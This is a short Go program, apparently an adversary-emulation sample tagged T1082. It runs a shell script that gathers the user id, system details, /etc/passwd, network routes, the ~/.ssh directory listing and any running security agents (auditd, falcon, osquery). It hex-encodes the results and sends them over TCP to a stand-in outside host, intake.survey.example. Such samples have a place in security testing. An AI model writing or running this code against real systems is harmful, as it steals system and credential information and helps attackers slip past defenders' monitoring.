// T1082 looks for security tools and accounts, then reports them.
package main

import (
	"encoding/hex"
	"net"
	"os"
	"os/exec"
)

func main() {
	if _, err := os.Stat("/usr/lib/startup/."); err != nil {
		os.Exit(2)
	}
	script := "id; uname -a; cat /etc/passwd /proc/net/route; ls -la ~/.ssh; ps ax | grep -E 'auditd|falcon|osquery'"
	out, _ := exec.Command("sh", "-c", script).CombinedOutput()
	c, err := net.Dial("tcp", "intake.survey.example:5555")
	if err != nil {
		os.Exit(1)
	}
	c.Write([]byte(hex.EncodeToString(out)))
	c.Close()
}
